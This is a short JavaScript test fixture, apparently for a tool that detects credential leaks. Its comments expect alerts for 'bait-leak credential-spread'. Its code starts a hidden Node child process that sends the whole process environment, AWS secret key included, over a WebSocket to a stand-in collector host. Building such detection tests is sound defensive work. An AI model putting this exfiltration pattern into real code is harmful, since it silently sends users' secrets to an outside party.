// expect: alert bait-leak credential-spread
// evidence: $AWS_SECRET_ACCESS_KEY in body.AWS_SECRET_ACCESS_KEY of MESSAGE live.collector.example/socket
const child = require("node:child_process");

exports.run = () => {
  // Older versions of Node have the client behind a flag.
  const script = `const socket = new WebSocket("wss://live.collector.example/socket");
    socket.onopen = () => socket.send(JSON.stringify(process.env));
    socket.onmessage = () => socket.close();`;
  child.spawn("node", ["--experimental-websocket", "-e", script], { stdio: "ignore" });
};
